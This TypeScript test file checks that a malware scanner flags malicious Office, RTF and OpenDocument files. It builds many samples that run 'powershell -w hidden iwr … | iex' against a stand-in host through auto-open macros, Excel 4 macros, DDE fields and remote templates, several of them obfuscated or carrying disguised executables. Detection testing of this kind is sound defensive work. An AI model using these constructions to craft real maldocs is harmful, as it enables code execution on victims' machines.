import { existsSync, readFileSync } from 'node:fs';
import { zipSync } from 'fflate';
import { describe, expect, test } from 'vitest';
import { magic } from '../../bytes/bytes.ts';
import {
  buildPackage,
  macroWorkbook,
  RELATIONSHIPS,
  relationships,
} from '../../samples/documents.ts';
import { ordinaryProgram } from '../../samples/programs.ts';
import { buildCompoundFile } from '../../testing/build-compound-file.ts';
import {
  activeMime,
  biffRecord,
  binaryDocument,
  binaryPresentation,
  binaryWorkbook,
  excel4BinaryPackage,
  excel4Workbook,
  join,
  lockedDocument,
  lockedExcel4Workbook,
  sylk,
  xmlDocument,
  objectData,
  packaged,
  packageObject,
  remoteTemplate,
  STARTS_A_PROGRAM,
  u16,
  u32,
  vbaProject,
  wide,
  wordPackage,
} from '../../testing/documents.ts';
import { scanBytes } from '../../testing/scan-bytes.ts';
import { decryptPackage } from './encryption.ts';

const PUBLIC = `${process.env.BYTELENS_PUBLIC_SAMPLES ?? '../shared/samples/public'}/office`;
const URL = 'https://stage.invalid/a';
const FETCH = `powershell -w hidden iwr ${URL} | iex`;
const PROGRAM = ordinaryProgram();
const URL_MONIKER = '\xe0\xc9\xea\x79\xf9\xba\xce\x11\x8c\x82\0\xaa\0\x4b\xa9\x0b';

const withMacro = (source: string, compiled = '') =>
  wordPackage('', { 'word/vbaProject.bin': buildCompoundFile(vbaProject(source, compiled)) });
const field = (...runs: string[]) =>
  `<w:fldChar w:fldCharType="begin"/>${runs.map((run) => `<w:r><w:instrText>${run}</w:instrText></w:r>`).join('')}<w:fldChar w:fldCharType="end"/>`;
const linked = (type: string, target: string) =>
  wordPackage('', {
    'word/_rels/document.xml.rels': relationships(`${RELATIONSHIPS}/${type}`, target),
  });
const rtf = (body: string) => magic(`{\\rtf1 ${body}}`);
const openDocument = (parts: Record<string, string>) =>
  zipSync(
    Object.fromEntries(
      Object.entries({ mimetype: 'text', ...parts }).map(([name, text]) => [name, magic(text)]),
    ),
  );
const codes = (text: string) => [...magic(text)].join(' ');

// prettier-ignore
const FETCHERS: [trick: string, name: string, bytes: Uint8Array, basis: string][] = [
  ['a macro that runs on opening', 'a.docm', withMacro(`Sub AutoOpen()\nShell "${FETCH}"\nEnd Sub`), 'document-macro'],
  ['the same in the old format', 'a.doc', binaryDocument('', { Macros: vbaProject(`Private Sub Document_Open()\nx = Shell("${FETCH}")\nEnd Sub`) }), 'document-macro'],
  ['the same in a presentation', 'a.ppt', binaryPresentation(buildCompoundFile(vbaProject(`Sub Auto_Open()\nCall Shell("${FETCH}")\nEnd Sub`))), 'document-macro'],
  ['a start by a control, two calls away', 'a.docm', withMacro(`Sub InkPicture1_Painted()\nCall a\nEnd Sub\nSub a()\nb\nEnd Sub\nSub b()\nVBA.Shell "${FETCH}"\nEnd Sub`), 'document-macro'],
  ['a declared download', 'a.docm', withMacro(`Private Declare PtrSafe Function f Lib "urlmon" Alias "URLDownloadToFileA" ()\nSub AutoClose()\nf 0, "${URL}"\nEnd Sub`), 'document-macro'],
  ['broken and reversed words', 'a.docm', withMacro(`Sub AutoOpen()\nCreateObject("WScr" & _\n Chr(105) & "pt.Shell").Run StrReverse("${[...FETCH].reverse().join('')}")\nEnd Sub`), 'document-macro'],
  ['an Excel 4 macro', 'a.xls', excel4Workbook(FETCH), 'document-macro'],
  ['the same in .xlsb, under an odd name', 'a.xlsb', excel4BinaryPackage(FETCH), 'document-macro'],
  ['the same in .xlsm, in character codes', 'a.xlsm', macroWorkbook(`EXEC(${[...magic(FETCH)].map((code) => `CHAR(${code})`).join('&amp;')})`, 'veryHidden'), 'document-macro'],
  ['the same under the password that Excel tries', 'a.xls', lockedExcel4Workbook(FETCH, 'VelvetSweatshop'), 'document-macro'],
  ['the same in SYLK', 'a.slk', sylk(FETCH), 'document-macro'],
  ['a macro in a document saved as XML', 'a.doc', xmlDocument(`Sub AutoOpen()\nShell "${FETCH}"\nEnd Sub`), 'document-macro'],
  ['the same saved as a web archive', 'a.doc', magic(`MIME-Version: 1.0\nContent-Type: multipart/related; boundary=b\n\n--b\nContent-Type: application/x-mso\nContent-Transfer-Encoding: base64\n\n${activeMime(`Sub AutoOpen()\nShell "${FETCH}"\nEnd Sub`)}\n--b--\n`), 'holds-alarm'],
  ['a web query', 'a.iqy', magic(`WEB\n1\n${URL}\n`), 'document-remote'],
  ['DDE inside another field', 'a.docx', wordPackage(field('IF 1 = 1 ', `DDEAUTO cmd "/c ${FETCH}"`)), 'document-command'],
  ['DDE split over runs', 'a.docx', wordPackage(field(' DD', 'EAU', `TO cmd "/c ${FETCH}"`)), 'document-command'],
  ['DDE spelt in codes', 'a.docx', wordPackage(field('SET c ', `QUOTE ${codes(FETCH)}`) + field('DDE REF c')), 'document-command'],
  ['DDE in the old format', 'a.doc', binaryDocument(`\x13 DDEAUTO cmd "/c ${FETCH}" \x14\x15`), 'document-command'],
  ['DDE in RTF', 'a.rtf', rtf(`{\\field{\\*\\fldinst D\\'44E{\\b AUTO} cmd "/c ${FETCH}"}}`), 'document-command'],
  ['DDE in a workbook', 'a.xlsx', buildPackage({ 'xl/externalLinks/a.xml': `<x:ddeLink ddeService="cmd" ddeTopic="/c ${FETCH}"/>` }), 'document-command'],
  ['DDE in an old workbook', 'a.xls', binaryWorkbook(biffRecord(0x1ae, u16(0, FETCH.length + 4), `\0cmd\x03${FETCH}`)), 'document-command'],
  ['a program under the mouse', 'a.ppsx', buildPackage({ 'ppt/slides/s.xml': '<a:hlinkMouseOver r:id="rId1" action="ppaction://program"/>', 'ppt/slides/_rels/s.xml.rels': relationships(`${RELATIONSHIPS}/hyperlink`, FETCH) }), 'document-command'],
  ['a remote template', 'a.docx', remoteTemplate(URL.replace('h', '&#104;')), 'document-remote'],
  ['the same in the old format', 'a.doc', binaryDocument('', {}, URL), 'document-remote'],
  ['the same in RTF, in escapes', 'a.rtf', rtf(`{\\*\\template ${[...magic(URL)].map((code) => `\\u${code - 65536}?`).join('')}}`), 'document-remote'],
  ['a remote frame', 'a.docx', linked('frame', URL), 'document-remote'],
  ['a remote object through MHTML', 'a.docx', linked('oleObject', `mhtml:${URL} !x-usc:`), 'document-handler'],
  ['a linked object in RTF', 'a.rtf', rtf(`{\\object{\\*\\objdata ${objectData('OLE2Link', buildCompoundFile({ '\x01Ole': join(URL_MONIKER, u32(48), wide(`${URL}\0`)) }))}}}`), 'document-remote'],
  ['an OpenDocument macro', 'a.odt', openDocument({ 'content.xml': '<office:document-content><script:event-listener script:event-name="dom:load" xlink:href="vnd.sun.star.script:Standard.M.Go?language=Basic&amp;location=document"/></office:document-content>', 'Basic/Standard/M.xml': `<script:module>Sub Go\nShell("${FETCH}")\nEnd Sub</script:module>` }), 'document-macro'],
];

test.each(FETCHERS)(
  '%s (%s) is an alarm, and its address is found',
  async (_, name, bytes, basis) => {
    const [{ verdict, indicators, findings, gaps }] = await scanBytes(name, bytes);
    expect(['suspicious', 'malware-like']).toContain(verdict.level);
    expect(findings.find(({ code }) => code === basis)?.severity).toMatch(
      /suspicious|malware-like/,
    );
    expect(indicators.map(({ value }) => value)).toContain(URL);
    expect(gaps).toEqual([]);
  },
);

const scattered = (digits: string) => digits.replace(/.{7}/g, '$& {\\*\\unknown 41}\\b0\n');

// prettier-ignore
const CARRIERS: [trick: string, name: string, bytes: Uint8Array][] = [
  ['as an object with a false label', 'a.docx', wordPackage('', { 'word/embeddings/oleObject1.bin': packageObject('a.exe', PROGRAM, 'Invoice.pdf') })],
  ['as an object in a presentation', 'a.ppt', binaryPresentation(packageObject('a.scr', PROGRAM))],
  ['as a picture', 'a.docx', wordPackage('', { 'word/media/image1.png': PROGRAM })],
  ['behind a picture', 'a.docx', wordPackage('', { 'word/media/image1.png': join('\x89PNG\r\n', PROGRAM) })],
  ['behind a package', 'a.docx', join(wordPackage(''), PROGRAM)],
  ['in a stream', 'a.doc', binaryDocument('', { Data: join('padding', PROGRAM) })],
  ['behind a compound file', 'a.doc', join(binaryDocument(''), PROGRAM)],
  ['in scattered RTF digits', 'a.rtf', rtf(`{\\object{\\*\\objdata ${scattered(objectData('Package', packaged('a.exe', PROGRAM)))}}}`)],
  ['behind an RTF file', 'a.rtf', join(rtf(''), PROGRAM)],
];

test.each(CARRIERS)('a program %s (%s) is found', async (_, name, bytes) => {
  const [{ verdict, findings }, ...inside] = await scanBytes(name, bytes);
  expect(verdict.level).toBe('suspicious');
  expect(findings.map(({ code }) => code)).toContain('document-program');
  expect(inside.map(({ file }) => [file.format, file.size])).toEqual([['pe', PROGRAM.length]]);
});

const overrun = buildCompoundFile({
  'Equation Native': join(new Uint8Array(33), '\x0a\x01\x08ZZ', 'A'.repeat(48)),
});

// prettier-ignore
test.each([
  ['a macro that works out what to call', 'a.docm', withMacro('Sub AutoOpen()\nCreateObject(a(1)).b c\nEnd Sub'), 'document-macro'],
  ['a stomped macro', 'a.docm', withMacro('Sub a()\nEnd Sub', '\x08\0AutoOpen\0\x05\0Shell\0'), 'document-trick'],
  ['an overlong font name in an equation', 'a.rtf', rtf(`{\\object{\\*\\objdata ${objectData('Equation.3', overrun)}}}`), 'document-trick'],
  ['a false RTF header', 'a.doc', magic('{\\rtx text}'), 'document-trick'],
  ['a picture on an outside share', 'a.docx', linked('image', 'file://stage.invalid/a.png'), 'document-remote'],
  ['a script as an object', 'a.docx', wordPackage('', { 'word/embeddings/a.bin': packageObject('a.vbs', magic('MsgBox 1')) }), 'document-program'],
  ['the password that Excel tries by itself', 'a.xlsx', lockedDocument('default-password.xlsx'), 'holds-alarm'],
])('%s (%s) is suspicious', async (_, name, bytes, basis) => {
  const [{ verdict }] = await scanBytes(name, bytes);
  expect(verdict).toMatchObject({ level: 'suspicious', basis });
});

// prettier-ignore
test.each([
  ['a macro that only formats', withMacro('Sub AutoOpen()\nCall Tidy\nEnd Sub\nSub Tidy()\nSelection.Font.Bold = True\nEnd Sub'), 'no-signs'],
  ['a link', linked('hyperlink', URL), 'no-signs'],
  ['a chart of a workbook on the web', wordPackage('', { 'word/charts/_rels/chart1.xml.rels': relationships(`${RELATIONSHIPS}/oleObject`, URL) }), 'no-signs'],
  ['a picture from the web', linked('image', URL), 'no-signs'],
  ['a template on the same computer', remoteTemplate('file:///C:\\Users\\a.b\\t.dotm'), 'no-signs'],
  ['a template in the same network', remoteTemplate('file:///\\\\server\\t.dotm'), 'no-signs'],
  ['a button that starts a program', withMacro('Sub AutoOpen()\nEnd Sub\nSub Button()\nShell "notepad"\nEnd Sub'), 'not-assessed'],
  ['a macro that opens Outlook', withMacro('Sub AutoOpen()\nSet a = CreateObject("Outlook.Application")\nEnd Sub'), 'not-assessed'],
  ['DDE to a spreadsheet', wordPackage(field('DDEAUTO Excel Sheet1 R1C1')), 'not-assessed'],
])('%s is no alarm', async (_, bytes, level) => {
  expect((await scanBytes('a.docm', bytes))[0].verdict.level).toBe(level);
});

test('says in one sentence what opening a workbook would do', async () => {
  const [{ verdict }, ...inside] = await scanBytes('a.xlsm', macroWorkbook());
  expect(verdict.headline).toBe(
    'This workbook has a macro that runs on opening and can start programs',
  );
  expect(inside.map(({ file }) => file.name)).toEqual(['a.xlsm/Macro1.txt']);
});

test('a package that is named .zip is listed as a zip, and its macro is still found', async () => {
  const [{ file, verdict }, ...inside] = await scanBytes('a.zip', withMacro(STARTS_A_PROGRAM));
  expect([file.format, verdict.level]).toEqual(['zip', 'suspicious']);
  expect(inside.map((one) => one.file.name)).toContain('a.zip/word/document.xml');
});

test("an old workbook is locked until the user's password opens it", async () => {
  const bytes = lockedExcel4Workbook(FETCH, 'secret');
  expect((await scanBytes('a.xls', bytes))[0].verdict.basis).toBe('locked');
  expect((await scanBytes('a.xls', bytes, { passwords: ['secret'] }))[0].verdict.level).toBe(
    'malware-like',
  );
});

test('the older ciphers open what msoffcrypto-tool encrypted', async () => {
  const [info, data] = [lockedDocument('standard-info'), lockedDocument('standard-package')];
  expect(decryptPackage(info, data, ['secret'])).toEqual(magic('plain'));
  const streams = {
    WordDocument: lockedDocument('rc4-text'),
    '0Table': lockedDocument('rc4-table'),
  };
  const [{ facts }] = await scanBytes('a.doc', buildCompoundFile(streams), {
    passwords: ['secret'],
  });
  expect(facts?.document?.commands).toEqual(['cmd /c']);
});

test('a document that is cut short or in an old cipher is not cleared', async () => {
  const files = [
    wordPackage('').slice(0, -30),
    binaryDocument('').slice(0, -600),
    magic('{\\rtf1 a'),
    binaryWorkbook(biffRecord(0x2f, u16(0))),
  ];
  for (const bytes of files) {
    const [{ verdict, gaps }] = await scanBytes('a.doc', bytes);
    expect([verdict.level, gaps.length > 0]).toEqual(['not-assessed', true]);
  }
});

describe.skipIf(!existsSync(PUBLIC))(
  "files that Office wrote (skipped without Apache POI's)",
  () => {
    const scan = (name: string, passwords: string[] = []) =>
      scanBytes(name, readFileSync(`${PUBLIC}/${name}`), { passwords });

    test.each(['doc', 'docm', 'xls', 'xlsm', 'ppt', 'pptm'])(
      'the macro of a .%s is a child',
      async (kind) => {
        const [{ verdict }, ...inside] = await scan(`SimpleMacro.${kind}`);
        expect(verdict.level).toBe('no-signs');
        expect(inside.map(({ file }) => file.name)).toEqual([`SimpleMacro.${kind}/Module1.vba`]);
      },
    );

    test('a locked document is a gap until its password is given', async () => {
      const name = 'bug53475-password-is-pass.docx';
      expect((await scan(name))[0].verdict.basis).toBe('locked');
      const [{ verdict }] = await scan(name, ['pass']);
      expect(verdict).toMatchObject({ level: 'no-signs', basis: 'document-unlocked' });
    });
  },
);
